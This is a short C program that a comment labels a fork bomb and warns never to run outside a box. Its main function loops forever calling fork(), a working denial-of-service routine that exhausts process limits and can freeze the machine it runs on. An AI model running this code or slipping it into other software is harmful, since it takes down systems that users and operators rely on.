/* A fork bomb. Never run it outside a box. */
#include <unistd.h>

int main(void)
{
	for (;;)
		fork();
}
